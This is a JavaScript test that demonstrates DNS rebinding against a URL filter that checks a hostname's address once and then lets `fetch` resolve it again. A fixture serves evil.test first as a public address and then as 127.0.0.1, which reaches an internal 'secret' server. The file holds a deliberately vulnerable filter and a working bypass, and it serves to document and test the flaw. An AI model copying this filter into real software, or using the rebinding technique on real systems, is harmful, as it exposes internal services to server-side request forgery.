import assert from "node:assert/strict";
import { lookup } from "node:dns/promises";
import { once } from "node:events";
import { createServer } from "node:http";
import { test } from "node:test";
import { startFixture } from "zonecast/testing";

/** The flaw: it checks one answer, and `fetch` then asks again. */
async function fetchIfPublic(url) {
  const { address } = await lookup(new URL(url).hostname);
  if (address.startsWith("127.")) throw new Error("a private address");
  return fetch(url);
}

test("DNS rebinding gets past a URL filter that looks the name up twice", async (t) => {
  const dns = await startFixture({ records: "evil.test 0 A 127.0.0.1" });
  t.after(dns.close);
  await dns.install();
  const internal = createServer((_, response) => response.end("secret"));
  await once(internal.listen(0, "127.0.0.1"), "listening");
  t.after(() => internal.close());
  const url = `http://evil.test:${internal.address().port}/`;
  await assert.rejects(fetchIfPublic(url), /private/);

  const answerOnce = ({ name }) => {
    remove();
    return { answers: [{ name, type: "A", data: "198.51.100.7" }] };
  };
  const remove = dns.handle(answerOnce, { type: "A" });
  assert.equal(await (await fetchIfPublic(url)).text(), "secret");
});
